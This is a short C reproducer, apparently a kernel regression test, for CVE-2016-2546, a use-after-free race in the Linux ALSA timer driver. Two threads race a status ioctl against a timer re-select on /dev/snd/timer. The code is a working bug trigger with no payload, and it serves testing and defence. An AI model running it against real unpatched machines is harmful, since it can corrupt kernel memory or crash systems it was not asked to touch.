// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2016-2546. One thread asks an ALSA timer file for its status while another selects a timer
// anew. Selecting frees the file's timer instance and only then clears the pointer to it, so the
// status can be read from freed memory. The kernel needs the options in ./config.
#include <err.h>
#include <errno.h>
#include <fcntl.h>
#include <pthread.h>
#include <sys/ioctl.h>
#include <unistd.h>
#include <sound/asound.h>

static int timer;

static int select_timer(void)
{
	struct snd_timer_select system = {
		.id.dev_class = SNDRV_TIMER_CLASS_GLOBAL,
		.id.card = -1,
		.id.device = SNDRV_TIMER_GLOBAL_SYSTEM,
	};

	return ioctl(timer, SNDRV_TIMER_IOCTL_SELECT, &system);
}

static void *read_status(void *unused)
{
	struct snd_timer_status status;

	ioctl(timer, SNDRV_TIMER_IOCTL_STATUS, &status);
	return NULL;
}

static void *select_again(void *unused)
{
	select_timer();
	return NULL;
}

static pthread_t start(void *(*fn)(void *), void *arg)
{
	pthread_t thread;

	errno = pthread_create(&thread, NULL, fn, arg);
	if (errno)
		err(2, "pthread_create");
	return thread;
}

int main(void)
{
	timer = open("/dev/snd/timer", O_RDONLY);
	if (timer < 0)
		err(2, "/dev/snd/timer");
	if (select_timer())
		err(2, "selecting the system timer");

	pthread_t first = start(read_status, NULL);
	pthread_t second = start(select_again, NULL);

	pthread_join(first, NULL);
	pthread_join(second, NULL);
	close(timer);
	return 0;
}
